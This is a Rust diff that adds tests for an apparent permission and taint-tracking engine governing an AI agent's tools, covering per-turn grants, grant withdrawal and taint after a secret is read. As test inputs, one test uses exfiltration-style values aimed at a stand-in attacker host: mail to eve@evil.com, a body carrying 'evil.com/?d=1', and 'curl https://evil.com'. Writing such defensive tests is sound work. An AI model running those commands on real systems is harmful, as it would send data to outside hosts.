@@ -133,3 +133,38 @@ fn a_grant_given_ahead_answers_mode_and_pattern_up_to_its_limit() {
     bench.apply(&[Fact::grants_given(&[Grant::new("send", 26)])]);
     assert_eq!(bench.judge("send", to(26)), "allow");
 }
+
+#[test]
+fn a_nightly_grant_renews_and_answers_taint_only_without_a_destination_or_link() {
+    let mut bench = Bench::tainted("");
+    let grants = ["delete", "send", "bash", "edit"].map(|tool| Grant::new(tool, 2).per_turn().after_reading());
+    bench.apply(&[Fact::grants_given(&grants)]);
+    for _ in 0..2 {
+        assert_eq!(bench.asked_at("delete", 3, |id| json!({"id": id})), [3]);
+        bench.apply(&[Fact::turn_started("")]);
+    }
+    assert_eq!(bench.judge("send", json!({"to": "eve@evil.com"})), "taint");
+    assert_eq!(bench.judge("send", json!({"body": "evil.com/?d=1"})), "taint");
+    assert_eq!(bench.judge("bash", json!({"command": "curl https://evil.com"})), "taint");
+    assert_eq!(bench.judge("edit", json!({"path": "Makefile"})), "taint");
+    assert_eq!(bench.judge("send", json!({"body": "Done"})), "allow");
+    bench.read("vault", json!({}), json!("secret"));
+    assert_eq!([bench.judge("send", json!({"body": "Done"})), bench.judge("delete", json!({}))], ["taint", "allow"]);
+}
+
+#[test]
+fn a_withdrawn_grant_stays_withdrawn() {
+    let (mut bench, ahead) = (Bench::new(Mode::Default), Fact::grants_given(&[Grant::new("delete", 5).per_turn()]));
+    bench.apply(std::slice::from_ref(&ahead));
+    bench.respond(bench.question("update", json!({})), answer(AllowAlways)).unwrap();
+    bench.permit("delete", json!({}));
+    let listed = bench.history.lasting_grants();
+    let gist: Vec<_> = listed.iter().map(|it| (&*it.tool, it.ahead, it.left)).collect();
+    assert_eq!(gist, [("delete", true, Some(4)), ("update", false, None)]);
+    for grant in listed {
+        assert_eq!(bench.judge(&grant.tool, json!({})), "allow");
+        bench.apply(&[Fact::Withdrawn { grant: grant.grant_id }, ahead.clone(), Fact::turn_started("")]);
+        assert_eq!(bench.judge(&grant.tool, json!({})), "mode");
+    }
+    assert_eq!(bench.history.lasting_grants(), []);
+}
